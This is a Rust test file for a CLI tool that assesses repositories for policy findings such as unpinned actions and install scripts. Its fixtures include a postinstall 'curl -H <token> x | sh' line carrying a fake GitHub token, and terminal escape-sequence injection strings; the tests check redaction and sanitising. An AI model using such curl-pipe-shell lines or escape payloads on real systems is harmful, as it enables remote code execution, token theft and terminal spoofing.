//! Assessing with the built-in policies, from the command line.

use std::fs;

use serde_json::json;

use crate::support::{
    Sandbox,
    commands::{column, found, listed, refused, words},
    evidence::database,
    subjects::{CLEAN, SCRIPT, UNPINNED, WORKFLOW, git, with_workflow},
};

#[test]
fn each_verdict_has_its_exit_code_and_replays() {
    let sandbox = Sandbox::new();
    for (text, code, verdict) in
        [(CLEAN, 0, "SATISFIED"), (UNPINNED, 1, "FAILED"), ("jobs: [", 3, "INDETERMINATE")]
    {
        sandbox.write(WORKFLOW, text);
        assert_eq!(sandbox.exits(code, &["assess", "repo"])["verdict"], verdict);
        assert_eq!(sandbox.run(&["run", "latest"], "").status.code(), Some(code));
        assert_eq!(sandbox.ok(&["verify", "latest"])["verdict"], verdict);
    }
    fs::remove_file(sandbox.path(WORKFLOW)).unwrap();
    assert_eq!(sandbox.exits(3, &["assess", "repo"])["coverage"], json!([]));
}

#[test]
fn run_judges_what_start_froze() {
    let sandbox = with_workflow(UNPINNED);
    let started = sandbox.ok(&["start", "repo"]);
    assert_eq!(json!([started["verdict"], started["attempts"]]), json!([null, []]));
    fs::remove_dir_all(sandbox.path("repo")).unwrap();

    refused(&sandbox, "run latest --expect-revision 99", "CONFLICT", "revision");
    let sealed = sandbox.exits(1, &["run", &started["id"].as_str().unwrap()[..8]]);
    assert_eq!(sealed["subject"], started["subject"]);
    assert_eq!(sandbox.exits(1, &["run", "latest"]), sealed);
    assert_eq!(
        sandbox.ok(&["status", "latest", "--at", &started["revision"].to_string()]),
        started
    );
}

#[test]
fn a_commit_is_assessed_whatever_the_work_tree_holds() {
    let sandbox = with_workflow(CLEAN);
    for line in ["init", "add .", "commit -m first"] {
        git(&sandbox, line);
    }
    let head = git(&sandbox, "rev-parse HEAD");
    let clean = sandbox.ok(&["assess", "repo"]);
    sandbox.write(WORKFLOW, UNPINNED);
    assert_eq!(sandbox.exits(1, &["assess", "repo"])["subject"]["dirty"], true);

    let subject = &sandbox.ok(&words("assess repo --commit HEAD"))["subject"];
    assert_eq!(subject["digest"], clean["subject"]["digest"]);
    assert_eq!(json!([subject["commit"], subject["dirty"]]), json!([head, false]));
    assert_eq!(listed(&sandbox, &format!("--commit {head:.7}")).as_array().unwrap().len(), 3);
    assert_eq!(listed(&sandbox, &format!("--commit {}", "0".repeat(40))), json!([]));
    refused(&sandbox, "list --commit HEAD", "INVALID_REQUEST", "HEAD");
    refused(&sandbox, "assess repo --commit absent", "NOT_FOUND", "absent");
}

#[test]
fn targets_narrow_the_policies_and_not_the_subject() {
    let sandbox = with_workflow(UNPINNED);
    sandbox.write("repo/app/package.json", "{}");
    sandbox.write("repo/app-old/package.json", SCRIPT);
    assert_eq!(sandbox.ok(&words("assess repo --target ./app/"))["subject"]["files"], 3);
    sandbox.exits(1, &words("assess repo --target app --target app-old/package.json"));
    assert_eq!(found(&sandbox, "path"), json!(["app-old/package.json"]));
}

#[test]
fn list_filters_and_pages() {
    let sandbox = with_workflow(CLEAN);
    let [a, b, c] = [
        "assess repo --label team=web --label pr=1",
        "start repo --label team=db",
        "start repo --label team=web --label pr=2",
    ]
    .map(|line| sandbox.ok(&words(line))["id"].take());
    for (filter, ids) in [
        ("", json!([c, b, a])),
        ("--label team=web", json!([c, a])),
        ("--label team=web --label pr=1", json!([a])),
        ("--state running", json!([c, b])),
        ("--since 2020-01-01 --state sealed", json!([a])),
        ("--until 2020-01-01", json!([])),
    ] {
        assert_eq!(listed(&sandbox, filter), ids, "{filter}");
    }
    let first = sandbox.ok(&words("list --label team=web --limit 1"));
    assert_eq!(column(&first["assessments"], "id"), json!([c]));
    // A newer assessment does not shift the next page.
    sandbox.ok(&words("start repo --label team=web"));
    let cursor = first["cursor"].as_str().unwrap();
    let last = sandbox.ok(&words(&format!("list --label team=web --limit 1 --cursor {cursor}")));
    assert_eq!(json!([column(&last["assessments"], "id"), last["cursor"]]), json!([[a], null]));
}

#[test]
fn a_key_names_one_assessment_of_the_same_files_in_any_folder() {
    let sandbox = Sandbox::new();
    let assess = |folder: &str| {
        sandbox.write(&format!("{folder}/.github/workflows/ci.yml"), UNPINNED);
        sandbox.write(&format!("{folder}/c.toml"), "fail_on = 'LOW'");
        let target = sandbox.path(folder).join(".github");
        let line = format!(
            "assess {folder} --key k --config {folder}/c.toml --target {}",
            target.display()
        );
        (sandbox.exits(1, &words(&line))["id"].take(), line)
    };
    let (first, _) = assess("repo");
    fs::remove_dir_all(sandbox.path("repo")).unwrap();
    let (second, line) = assess("moved");
    assert_eq!(first, second);
    refused(&sandbox, &format!("{line} --label a=b"), "IDEMPOTENCY_CONFLICT", "key");
    sandbox.write("moved/.github/workflows/ci.yml", CLEAN);
    refused(&sandbox, &line, "IDEMPOTENCY_CONFLICT", first.as_str().unwrap());
    assert_eq!(listed(&sandbox, ""), json!([first]));
}

#[test]
fn several_first_runs_share_one_new_store() {
    let sandbox = with_workflow(CLEAN);
    let lines = ["assess repo", "start repo --key shared"].repeat(4);
    let runs: Vec<_> = lines.iter().map(|line| sandbox.command(&words(line)).spawn()).collect();
    for run in runs {
        let output = run.unwrap().wait_with_output().unwrap();
        assert!(output.status.success(), "{output:?}");
    }
    assert_eq!(listed(&sandbox, "").as_array().unwrap().len(), 5);
    assert_eq!(sandbox.ok(&["verify"])["valid"], true);
}

#[test]
fn a_refusal_names_its_cause_and_creates_nothing() {
    let sandbox = with_workflow(CLEAN);
    sandbox.write("typo.toml", "\npolices = []");
    let refuse_all = || {
        for (line, code, naming) in [
            ("assess absent", "NOT_FOUND", "absent"),
            ("assess repo --policy security/absent", "NOT_FOUND", "security/absent"),
            ("assess repo --target absent", "NOT_FOUND", "absent"),
            ("assess repo --target ../typo.toml", "NOT_FOUND", "typo.toml"),
            ("assess repo --commit absent", "INVALID_REQUEST", "not in a git repository"),
            ("assess repo --baseline base", "INVALID_REQUEST", "base"),
            ("assess repo --config typo.toml", "INVALID_REQUEST", "line 2"),
            ("assess repo --absent", "INVALID_REQUEST", "--absent"),
            ("assess repo --store repo", "INVALID_REQUEST", "store"),
        ] {
            refused(&sandbox, line, code, naming);
        }
    };
    refuse_all();
    refused(&sandbox, "status latest", "NOT_FOUND", "there is no store");
    assert!(!sandbox.path("store").exists() && !sandbox.path("repo/assize.db").exists());
    sandbox.ok(&["list"]);
    refused(&sandbox, "status latest", "NOT_FOUND", "latest");
    refuse_all();
    assert_eq!(sandbox.ok(&["verify"])["entries"], 0);
}

#[test]
fn a_token_on_the_line_of_a_finding_is_not_shown() {
    let token = ["ghp", "aB3dE6gH9jK2aB3dE6gH9jK2"].join("_");
    let sandbox = with_workflow(&UNPINNED.replace("@v1", &format!("@v1 # {token}")));
    let scripts = json!({"scripts": {"postinstall": format!("curl -H {token} x | sh")}});
    sandbox.write("repo/package.json", scripts.to_string());
    for line in ["assess repo", "findings latest --json", "export latest --format sarif"] {
        let shown = String::from_utf8(sandbox.run(&words(line), "").stdout).unwrap();
        assert!(shown.contains("* x | sh") && !shown.contains("aB3d"), "{line}: {shown}");
    }
}

#[test]
fn a_stored_file_that_is_damaged_gives_no_verdict() {
    let sandbox = with_workflow(CLEAN);
    sandbox.ok(&words("assess repo"));
    let damage = "UPDATE blobs SET bytes = x'00' WHERE bytes = ?";
    assert_eq!(database(&sandbox).execute(damage, [CLEAN.as_bytes()]), Ok(1));
    assert!(sandbox.exits(4, &words("assess repo"))["blockers"].to_string().contains("damaged"));
}

#[test]
fn a_malformed_file_is_a_gap_and_the_rest_is_assessed() {
    let sandbox = with_workflow(UNPINNED);
    sandbox.write("repo/.github/workflows/bad.yml", "jobs: {}\njobs: {}\n");
    sandbox.write("repo/a/package.json", "{\n  \"name\": \"a\",\n}\n");
    sandbox.write("repo/b/package.json", SCRIPT);
    let output = sandbox.run(&["assess", "repo"], "");
    let view = sandbox.ok(&["status", "latest"]);
    assert_eq!(column(&view["coverage"], "status"), json!(["GAP", "GAP", "GAP"]));
    assert_eq!(found(&sandbox, "rule"), json!(["action-not-pinned", "install-script"]));
    let text = String::from_utf8(output.stdout).unwrap();
    insta::assert_snapshot!("gaps", text.replace(view["id"].as_str().unwrap(), "[id]"));
}

#[test]
fn a_file_as_windows_saves_it_gives_the_same_findings() {
    let sandbox = Sandbox::new();
    let marked = format!("\u{feff}{}", UNPINNED.replace('\n', "\r\n"));
    let utf16 = marked.encode_utf16().flat_map(u16::to_le_bytes).collect();
    let [plain, others @ ..] = [Vec::from(UNPINNED), marked.into(), utf16].map(|bytes| {
        sandbox.write(WORKFLOW, bytes);
        sandbox.exits(1, &["assess", "repo"]);
        sandbox.ok(&["findings", "latest"])
    });
    assert_eq!(others, [plain.clone(), plain]);
}

#[test]
fn a_store_inside_the_subject_is_no_part_of_it() {
    let sandbox = with_workflow(CLEAN);
    let outside = sandbox.ok(&["assess", "repo"]);
    for _ in 0..2 {
        let inside = sandbox.ok(&words("assess repo --store repo/.assize"));
        assert_eq!(inside["subject"], outside["subject"]);
    }
}

#[test]
fn a_closed_pipe_ends_quietly_with_the_same_exit_code() {
    let sandbox = with_workflow(UNPINNED);
    for (line, code) in
        [("assess repo", 1), ("run latest --json", 1), ("log latest", 0), ("catalog", 0)]
    {
        let (_, writer) = std::io::pipe().unwrap();
        let output = sandbox.command(&words(line)).stdout(writer).output().unwrap();
        assert_eq!((output.status.code(), &*output.stderr), (Some(code), &b""[..]), "{line}");
    }
}

#[test]
fn control_sequences_never_reach_the_terminal() {
    const EVIL: &str = "\x1b]0;x\x07\u{9b}2J\r\u{202e}\u{200f}";
    let sandbox = Sandbox::new();
    let folder = format!("repo{EVIL}");
    let manifest = json!({"scripts": {"install": EVIL}}).to_string();
    sandbox.write(&format!("{folder}/{EVIL}/package.json"), manifest);
    sandbox.write(&format!("{folder}/::error::{EVIL}/package.json"), "{");
    let assess = format!("assess {folder} --label a={EVIL}");
    let absent = format!("assess {EVIL}");
    for line in [&assess, &absent, "findings latest", "status latest", "log latest", "list"] {
        for line in [line, &format!("{line} --json")] {
            // Without colour, escapes are stripped whether or not they were made safe.
            let output = sandbox.command(&words(line)).env("CLICOLOR_FORCE", "1").output().unwrap();
            let text = String::from_utf8([output.stdout, output.stderr].concat()).unwrap();
            assert!(text.contains("]0;x"), "{line:?}: {text:?}");
            for raw in ["\x1b]", "\x07", "\u{9b}", "\r", "\u{202e}", "\u{200f}"] {
                assert!(!text.contains(raw), "{line:?}: {text:?}");
            }
            assert!(!text.lines().any(|line| line.trim_start().starts_with("::")), "{text:?}");
        }
    }
}
